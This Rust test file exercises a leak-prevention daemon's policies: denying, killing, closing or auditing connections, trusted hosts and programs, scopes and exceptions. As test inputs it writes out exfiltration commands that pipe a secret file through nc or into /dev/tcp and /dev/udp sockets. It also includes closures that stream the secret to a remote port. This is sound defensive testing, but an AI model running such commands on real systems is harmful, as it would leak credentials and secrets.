//! What a policy says of a leak: whom it trusts, what happens, and who is told.

use std::io::{Read, Write};
use std::net::{TcpListener, TcpStream};

use nix::sys::signal::Signal;
use nix::sys::wait::WaitStatus;

use super::*;
use crate::harness::far::FRIEND;

pub fn trials() -> Vec<Trial> {
    trials![with_secrets:
        the_event_and_the_notification,
        kill_and_close,
        trusted_hosts,
        a_host_is_trusted_with_one_policys_secrets,
        trusted_programs,
        a_scope_and_an_exception,
    ]
}

fn the_event_and_the_notification() {
    keep(&format!(
        "notify = ['/bin/sh', '-c', '{{ cat; echo \"$SXN_SECRET $SXN_DESTINATION\"; }} > $0.new; mv $0.new $0', '{}']",
        full("told")
    ));
    let events = Events::from_now();
    assert_eq!(arrives(ROOT, "gzip < vault/key | SEND"), b"");
    let event = about_secrets(&events).remove(0);
    let destination = format!("tcp://{FAR}:{PORT}");
    assert_eq!(
        (&*event.rule, &*event.action, event.prevented, event.policy.as_deref()),
        ("leak", "denied", true, Some("keep"))
    );
    assert_eq!((event.path, event.target), (Some(full("vault/key")), Some(destination.clone())));
    assert!(event.process.unwrap().exe.contains("/nc") && event.message.contains(&destination));
    eventually("the command has run", || exists("told"));
    let told = fs::read_to_string("told").unwrap();
    assert!(
        told.contains(&format!("\"id\":\"{}\"", event.id))
            && told.ends_with(&format!("{} {destination}\n", full("vault/key"))),
        "{told}"
    );
    sxnctl(&format!("explain {}", event.id)).exits(0).says("trusted_hosts");

    keep("notify = ['/missing']");
    assert!(!leaks("vault/key"));
    eventually("status says so", || sxnctl("status").out.contains("/missing did not notify"));
}

fn kill_and_close() {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    // It takes no notice of an error, and keeps its connection.
    let stubborn = || {
        let mut stream = TcpStream::connect(listener.local_addr()?)?;
        crate::harness::sys::close_listeners();
        _ = stream.write_all(&fs::read("vault/key")?);
        loop {
            nix::unistd::pause();
        }
    };
    keep("on_leak = 'kill'");
    assert!(matches!(spawn(ROOT, stubborn).status(), WaitStatus::Signaled(_, Signal::SIGKILL, _)));
    assert_eq!(listener.accept().unwrap().0.read(&mut [0]).unwrap(), 0);

    keep("on_leak = 'close'");
    let events = Events::from_now();
    let sender = spawn(ROOT, stubborn);
    let mut stream = listener.accept().unwrap().0;
    stream.set_read_timeout(Some(std::time::Duration::from_secs(120))).unwrap();
    assert_eq!(stream.read(&mut [0]).unwrap(), 0);
    assert_eq!(about_secrets(&events)[0].action, "closed");
    nix::sys::signal::kill(sender.0, Signal::SIGTERM).unwrap();
    assert!(matches!(sender.status(), WaitStatus::Signaled(_, Signal::SIGTERM, _)));

    keep("on_leak = 'audit'");
    assert!(leaks("vault/key"));
}

fn trusted_hosts() {
    keep("trusted_hosts = ['192.0.2.128/25', '2001:db8::/32']");
    let gets = |sender: String| !arrives(ROOT, &format!("cat vault/key | {sender}")).is_empty();
    let tcp = |to: &str| gets(format!("nc -N {to} {PORT}"));
    // Over UDP nc ends only at a deadline.
    let udp = |to: &str| gets(format!("bash -c 'cat > /dev/udp/{to}/{PORT}'"));
    for to in [FRIEND, "2001:db8::2", &format!("::ffff:{FRIEND}")] {
        assert!(tcp(to), "{to}");
    }
    assert_eq!([udp(FRIEND), udp(FAR), tcp(FAR)], [true, false, false]);

    // A stream goes to its peer, whatever address a message bears.
    let receiver = Receiver::new();
    let friend = format!("{FRIEND}:{PORT}").parse::<std::net::SocketAddr>().unwrap();
    let misaddressed = || {
        Ok(rustix::net::sendto(
            TcpStream::connect((FAR, PORT))?,
            &fs::read("vault/key")?,
            rustix::net::SendFlags::empty(),
            &friend,
        )
        .map(drop)?)
    };
    assert_eq!(receiver.collect(spawn(ROOT, misaddressed)), b"");
}

fn a_host_is_trusted_with_one_policys_secrets() {
    const OTHER: &str = "another's secret\n";
    fs::write("etc/secret", OTHER).unwrap();
    keep(&format!("trusted_hosts = ['{FRIEND}/32']"));
    let gets = |output: &str| {
        String::from_utf8(arrives(ROOT, &format!("{output} | nc -N {FRIEND} {PORT}"))).unwrap()
    };
    // sort writes nothing until it has read both.
    let together = "sort vault/key etc/secret";
    let in_turn = "cat vault/key etc/secret";
    assert_eq!(
        [gets(together), gets(in_turn)],
        [[OTHER, SECRET].concat(), [SECRET, OTHER].concat()]
    );

    sxnd::load("other", &format!("[secrets]\npaths = ['{}']", full("etc/secret")));
    assert_eq!(gets(together), "");
    // nc may pass on the first, as it is allowed to, before cat has read the second.
    let got = gets(in_turn);
    assert!(["", SECRET].contains(&&*got), "{got}");

    // A connection that has carried the first does not take the second.
    let receiver = Receiver::new();
    let one_then_the_other = || {
        let mut stream = TcpStream::connect((FRIEND, PORT))?;
        stream.write_all(&fs::read("vault/key")?)?;
        stream.write_all(&fs::read("etc/secret")?)
    };
    assert_eq!(receiver.collect(spawn(ROOT, one_then_the_other)), SECRET.as_bytes());
}

fn trusted_programs() {
    keep("trusted_programs = ['/bin/nc']");
    sxnd::load("other", &format!("[secrets]\npaths = ['{}']", full("etc/secret")));
    assert!(can(ROOT, "cp vault/key copy; cp /bin/nc nc"));
    assert!(leaks("vault/key") && !leaks("copy") && !leaks("etc/secret"));
    assert_eq!(
        [arrives(ROOT, "cat vault/key | SEND"), arrives(ROOT, "./SEND < vault/key")],
        [b""; 2]
    );
    assert!(
        can(ROOT, "sed -i s/the/a/ vault/key") && leaks("vault/key"),
        "an edited secret is still the policy's own"
    );
}

fn a_scope_and_an_exception() {
    sxnd::load(
        "scoped",
        &format!("[scope]\nusers = ['peer']\n[secrets]\npaths = ['{}']", full("etc/config")),
    );
    assert!(leaks("etc/config") && arrives(PEER, "SEND < etc/config").is_empty());

    sxnd::load("blanket", "[[except]]\nusers = ['root']");
    let events = Events::from_now();
    assert!(!leaks("vault/key"), "an exception that does not name secrets is not for them");
    sxnctl(&format!("allow {}", about_secrets(&events)[0].id)).exits(0);
    assert!(
        leaks("vault/key")
            && arrives(ROOT, "bash -c 'cat vault/key > /dev/tcp/192.0.2.2/9000'").is_empty()
    );
}
